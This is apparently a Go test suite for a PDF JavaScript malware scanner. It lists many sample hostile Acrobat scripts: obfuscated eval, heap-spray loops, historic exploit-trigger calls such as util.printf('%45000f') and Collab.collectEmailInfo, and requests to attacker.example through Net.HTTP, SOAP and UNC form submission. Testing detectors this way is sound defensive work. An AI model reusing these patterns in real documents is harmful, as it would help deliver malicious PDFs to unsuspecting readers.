package script

import (
	"fmt"
	"slices"
	"strconv"
	"strings"
	"testing"

	"pdfverdict/features/finding"
)

// attacks show techniques; at worst they end in an alert. k, j and code stand
// for text from fields.
var attacks = []struct {
	kind   finding.Kind
	source string
}{
	{builtCode, `eval(unescape("%61%70%70.alert(1)"))`},
	{builtCode, `eval(String.fromCharCode(97, 112, 112) + ".alert(1)")`},
	{builtCode, `var e = eval, u = unescape("%61pp.alert(1)"); e(u)`},
	{builtCode, `eval("app.al" + "ert(1)")`},
	{builtCode, `new Function(decodeURIComponent("%61pp.alert(1)"))()`},
	{builtCode, `app.setTimeOut(unescape("%61pp.alert(1)"), 1)`},
	{builtCode, `var n = "ev" + "al"; this[n](code)`},
	{builtCode, `var s = "", c = [97, 112]; for (var i in c) s += String.fromCharCode(c[i] ^ 0); eval(s)`},
	{stagedCode, `eval(this.getField("a").value)`},
	{stagedCode, `eval(this.info.title.replace(/z/g, ""))`},
	{stagedCode, `var s = this.getPageNthWord(0, 0); app.setTimeOut(s, 1)`},
	{runsText, `eval("app.alert(1)")`},
	{runsText, `x = eval(code + 1 * 2)`},
	{runsText, `x = eval("app.novel")`},
	{runsText, `x = eval("a.constructor")`},
	{runsText, `x = eval("a\x28\x29")`},
	{runsText, `var eval = this[k]; x = eval("a.b")`},
	{computedCall, `var a = {b: this[k]}; eval("a.b")(code)`},
	{computedCall, `var a = {b: app}; eval("a.b")[k](code)`},
	{computedCall, `function run(f) { f(code); } run(print); [this[k]].map(eval("this.run"))`},
	{stagedCode, `eval(this.getAnnot(0, "a").contents)`},
	{riskyAPI, `this.getAnnot(0, "a").destroy()`},
	{runsText, `this["eval"](code)`},
	{runsText, `(0, eval)(code)`},
	{runsText, `AFNumber_Format = eval; AFNumber_Format(code)`},
	{runsText, `"".constructor.constructor(code)()`},
	{runsText, `var c = app.alert.constructor; c(code)()`},
	{runsText, `app.setInterval("app." + k + "(1)", 1)`},
	{runsText, `app.setTimeOut({cExpr: code, nMilliseconds: 1})`},
	{runsText, `app.setTimeOut({cExpr: "1", cExpr: code})`},
	{runsText, `var o = {cName: "a", cScript: code}; this.addScript(o)`},
	{runsText, `this.addScript("a", code, "decoy")`},
	{runsText, `getField("a").setAction("Format", code)`},
	{runsText, `this.setPageAction(0, "Open", "eval(k)")`},
	{runsText, `xfa.resolveNode("a.#event.#script").value = code`},
	{runsText, `xfa.resolveNode('a.[Get("http://attacker.example/")]')`},
	{computedCall, `this[k](code)`},
	{computedCall, `var f = app[k]; f(code)`},
	{computedCall, `var l = [this[k]]; l[0](code)`},
	{computedCall, `var l = []; l.push(this[k]); l.pop()(code)`},
	{computedCall, `var o = {alert: this[k]}; o.alert(code)`},
	{computedCall, `var o = {}; o[j] = this[k]; o.alert(code)`},
	{computedCall, `var o = {}; o[k] = this[(k = j, k)]; o.alert(code)`},
	{computedCall, `var o = {}; o[j] = [][k]; o.alert(this[k])`},
	{computedCall, `AFNumber_Format = this[k]; AFNumber_Format(code)`},
	{computedCall, `AFMergeChange = this[k]; AFNumber_Keystroke(2)`},
	{computedCall, `this.print = this[k]; print(code)`},
	{computedCall, `function get(o, n) { return o[n]; } get(this, k)(code)`},
	{computedCall, `(g = function () { return app[k]; })()(code)`},
	{computedCall, `function run(f) { f(code); } var r = run; r(this[k])`},
	{computedCall, `function run() { arguments[0](code); } run(this[k])`},
	{computedCall, `function run() { this(code); } run.call(app[k])`},
	{computedCall, `try { throw this[k]; } catch (e) { e(code); }`},
	{computedCall, `Object.values(app)[3](code)`},
	{computedCall, `var m = [].map.bind([code]); m(this[k])`},
	{computedCall, `Array.prototype[0] = this[k]; [code].map([][0])`},
	{computedCall, `Object.prototype[j] = this[k]; ({}).alert(code)`},
	{computedCall, `function T() {} var o = {}; o[j] = this[k]; T.prototype = o; new T().alert(code)`},
	{computedCall, `var a = {}, b = {}; a[j] = this[k]; b[j] = a[j]; b.alert(code)`},
	{computedCall, `this[j] = this[k]; AFNumber_Format(code)`},
	{computedCall, `var l = []; [].push.call(l, this[k]); [code].map(l[0])`},
	{computedCall, `var l = []; l.put = function (x) { this[0] = x; }; l.put(app[k]); [code].map(l[0])`},
	{computedCall, `[code].map([1].concat([this[k]]).reverse().slice(0)[0])`},
	{computedCall, `[code].map([k].map(function (n) { return app[n]; })[0])`},
	{computedCall, `[this[k]].forEach(function (f) { [code].map(f); })`},
	{computedCall, `var d = new Date(); d[0] = this[k]; [code].map(d[0])`},
	{computedCall, `var o = {a: function () { return app[k]; }}; [code].map([1].map(o[j])[0])`},
	{computedCall, `var o = this.info; o[j] = this[k]; o.alert(code)`},
	{computedCall, `try { null.a; } catch (e) { e[0] = this[k]; [code].map(e[0]); }`},
	{computedCall, `var o = k ? Math : event; o.value = this[k]; [code].map(o.value)`},
	{computedCall, `[][k][k](code)()`},
	{computedCall, `[code].map(this[k])`},
	{computedCall, `code.replace(/.+/, [][k][k])`},
	{computedCall, `[].map.call([code], this[k])`},
	{computedCall, `[].map.apply([code], [this[k]])`},
	{computedCall, `this[k].call(this, code)`},
	{computedCall, `app.alert.call.call(this[k], this, code)`},
	{computedCall, `for (var n in app) if (n.length == 5) app[n](1)`},
	{computedCall, `for each (var f in app) f(1)`},
	{computedCall, `with ({alert: this[k]}) alert(code)`},
	{computedCall, `(function () { var alert = app.alert; with ({alert: this[k]}) alert(code); })()`},
	{computedCall, `var t = app.setTimeOut; t(code, 1)`},
	{computedCall, `app.launchURL.call(app, "https://attacker.example/")`},
	{computedCall, `app.toString = app[k]; "" + app`},
	{obfuscated, `app["al" + "ert"](1)`},
	{obfuscated, `app["\x61lert"](1)`},
	{obfuscated, `app.\u0061lert(1)`},
	{obfuscated, "app.al\u200dert(1)"},
	{obfuscated, `app.alert("\x68\145\u006c\u{6c}o")`},
	{obfuscated, `app.alert(unescape("%68%65%6c%6c%6f"))`},
	{obfuscated, `app.alert(String.fromCharCode(104, 101, 108, 108, 111))`},
	{obfuscated, `var s = unescape("%u4141%u4242")`},
	{obfuscated, `var s = "\u0c0c\u0c0c"`},
	{obfuscated, `function f() { return arguments.callee.toString(); }`},
	{spray, `var s = "A"; while (s.length < 0x40000) s += s; app.alert(1)`},
	{spray, `function grow(s, n) { while (s.length * 2 < n) s = s + s; return s; } grow("A", 1 << 20)`},
	{spray, `var s = unescape("%0c"); for (var i = 0; i < 18; i++) s = s.concat(s)`},
	{bulkMemory, `var s = "A"; s += s; s += s; s += s`},
	{bulkMemory, `var m = []; for (var i = 0; i < 50000; i++) m[i] = code + i`},
	{bulkMemory, `var m = [], n = 50000; while (n--) m.push(code)`},
	{bulkMemory, `var s = ""; while (s.length < 1024 * 1024) s += "A"`},
	{bulkMemory, `new Array(0x10000).join("A")`},
	{bulkMemory, `"A".repeat(1e6)`},
	{bulkMemory, `new ArrayBuffer(16)`},
	{exploitAPI, `Collab.collectEmailInfo({msg: "x"})`},
	{exploitAPI, `with (this.media) newPlayer(null)`},
	{exploitAPI, `var f = "%45000f"; util.printf(f, 1)`},
	{riskyAPI, `Collab.getIcon("x")`},
	{riskyAPI, `function getAnnots() {} this.getAnnots()`},
	{riskyAPI, `this.getAnnots(-1, -1, -1, -1)`},
	{riskyAPI, `var o = {nPage: -1, nSortBy: -1}; this.getAnnots(o)`},
	{riskyAPI, `this.getAnnots(0).pop().destroy()`},
	{riskyAPI, `this.getAnnots(0)[0].destroy()`},
	{riskyAPI, `this.getAnnots(0).forEach(function (a) { a.destroy(); })`},
	{computedCall, `this.getAnnots(0)[0][k]()`},
	{computedCall, `var g = this.getAnnots; g(-1, -1, -1, -1)`},
	{stagedCode, `syncAnnotScan(); eval(this.getAnnots(0).pop().subject)`},
	{riskyAPI, `function novel() {} var a = app; a.novel()`},
	{riskyAPI, `Net.HTTP.request({cURL: "https://attacker.example/"})`},
	{riskyAPI, `SOAP.connect("https://attacker.example/")`},
	{riskyAPI, `var o = {print: app.novel}; o.print("x")`},
	{riskyAPI, `this.novel("x")`},
	{riskyAPI, `novel(this[k])`},
	{riskyAPI, `util.printf(code, 1)`},
	{riskyAPI, `app.execMenuItem(k)`},
	{riskyAPI, `this.__defineGetter__("a", function () {})`},
	{fileAPI, `util.readFileIntoStream("/c/a.txt")`},
	{fileAPI, `this.exportDataObject({cName: "a", nLaunch: 2})`},
	{network, `app.launchURL("file:///c:/a.exe")`},
	{network, `app.launchURL(unescape(k))`},
	{network, `this.submitForm("\\\\attacker.example\\a")`},
	{network, `app.openDoc({cPath: "//attacker.example/a.pdf"})`},
	{unreadable, `var {[k]: f} = this; f(code)`},
	{unreadable, `var o = {get a() { return 1; }}`},
	{unreadable, `class A {}`},
	{unreadable, "x = <!-- a -->; eval(code)"},
}

const fields = `var k = getField("k").value, j = getField("j").value, code = getField("c").value;`

func wantFinding(t *testing.T, r Result, kind finding.Kind) {
	t.Helper()
	if !slices.ContainsFunc(r.Findings, func(f finding.Finding) bool { return f.ID == kind.ID }) {
		t.Errorf("want %s, got %+v", kind.ID, r.Findings)
	}
}

func stopped(r Result) bool {
	return slices.ContainsFunc(r.Findings, func(f finding.Finding) bool { return f.Severity != finding.Note })
}

func wantStopped(t *testing.T, r Result) {
	t.Helper()
	if !stopped(r) {
		t.Errorf("not stopped: %+v", r)
	}
}

func TestAttacksAreFoundEvenBehindAClick(t *testing.T) {
	for _, attack := range attacks {
		t.Run(attack.source, func(t *testing.T) {
			wantFinding(t, Judge([]Script{{Source: fields + attack.source}}), attack.kind)
		})
	}
}

func TestNoDisguiseLetsAnAttackThrough(t *testing.T) {
	var everyForm []string
	for _, source := range formScripts {
		everyForm = append(everyForm, source)
	}
	disguises := map[string]func(string) []string{
		"helper first": func(s string) []string { return []string{`AFNumber_Format(2, 0, 0, 0, "", true);` + s} },
		"in a helper":  func(s string) []string { return []string{"function AFDate_Format() {" + s + "\n}"} },
		"in a timer":   func(s string) []string { return []string{"app.setTimeOut(" + strconv.Quote(s) + ", 1)"} },
		"in with":      func(s string) []string { return []string{"with (app) {" + s + "\n}"} },
		"unparsable":   func(s string) []string { return []string{s + "; var x = <a/>;"} },
		"among forms":  func(s string) []string { return append(slices.Clone(everyForm), s) },
		"split, reversed": func(s string) []string {
			parts := strings.Split(s, "; ")
			slices.Reverse(parts)
			return parts
		},
	}
	for name, disguise := range disguises {
		for _, attack := range attacks {
			scripts := []Script{{Source: fields}}
			for _, source := range disguise(attack.source) {
				scripts = append(scripts, Script{Source: source})
			}
			if r := Judge(scripts); !stopped(r) {
				t.Errorf("%s: %s: %+v", name, attack.source, r.Findings)
			}
		}
	}
}

func TestSomeCallsAreWorseWithoutAClick(t *testing.T) {
	for source, kind := range map[string]finding.Kind{
		`this.exportDataObject({cName: "a", nLaunch: 2})`:                         opensAttachment,
		`this.submitForm("\\\\attacker.example\\a")`:                              remotePath,
		`this.saveAs("/c/a.pdf")`:                                                 fileAPI,
		`app.setTimeOut("app.launchURL('https://a.example/')", 1)`:                network,
		`"" + {toString: function () { app.launchURL("https://a.example/"); }}`:   network,
		`function AFMergeChange() { this.mailDoc(false); } AFNumber_Keystroke(2)`: network,
		`function go() { this.mailDoc(false); } var o = {a: go}; [1].map(o.a)`:    network,
	} {
		t.Run(source, func(t *testing.T) { wantFinding(t, Judge(onOpenScripts(source)), kind) })
	}
}

// A quiz keeps its state in tables, and reads it back with eval. That is held, but is no attack.
func TestEvalOfATablesEntryIsOnlySuspicious(t *testing.T) {
	r := Judge(onOpenScripts(`var state = [];
		function keep(i) { state[i] = String.fromCharCode(96 + i); state[i + 1] = getField("answer").value; }
		function restore(i) { eval(state[i]); }
		keep(1); restore(3);`))
	if len(r.Findings) != 1 || r.Findings[0].ID != runsText.ID {
		t.Errorf("got %+v, want only %s", r.Findings, runsText.ID)
	}
}

func TestBrokenScriptMayNotCallWhatAnotherFetched(t *testing.T) {
	r := Judge([]Script{{Source: fields + "print = this[k]"}, {Source: "print(code); x = <a/>"}})
	wantFinding(t, r, unreadable)
}

func TestLimitsGiveAFinding(t *testing.T) {
	for name, source := range map[string]string{
		"parentheses":     strings.Repeat("(", 1<<20),
		"blocks":          strings.Repeat("{", 500) + strings.Repeat("}", 500),
		"arrows":          strings.Repeat("a=>", 500) + "1",
		"binding":         "var " + strings.Repeat("[", 1<<20),
		"hidden binding":  "if (a) /'/;\nvar " + strings.Repeat("[", maxBrackets-1),
		"length":          strings.Repeat(" ", maxBytes+1),
		"many operations": strings.Repeat("1;", maxSteps+1),
	} {
		t.Run(name, func(t *testing.T) { wantFinding(t, Judge([]Script{{Source: source}}), unreadable) })
	}
}

func TestLongChainOfAliasesIsFollowed(t *testing.T) {
	const length = 20000
	var source strings.Builder
	for i := range length {
		fmt.Fprintf(&source, "v%d = v%d;", i, i+1)
	}
	fmt.Fprintf(&source, "v0(1); v%d = app[event.value]", length)
	wantFinding(t, Judge([]Script{{Source: source.String()}}), computedCall)
}

func TestFindingQuotesItsPlace(t *testing.T) {
	source := strings.Repeat("AFNumber_Format(2);\n", 50) + "Collab.collectEmailInfo()"
	r := Judge([]Script{{Source: "print()", Object: 1}, {Source: source, Object: 9}})
	if f := r.Findings[0]; f.Object != 9 || !strings.Contains(f.Excerpt, "Collab.collectEmailInfo()") {
		t.Errorf("got %+v", f)
	}
}
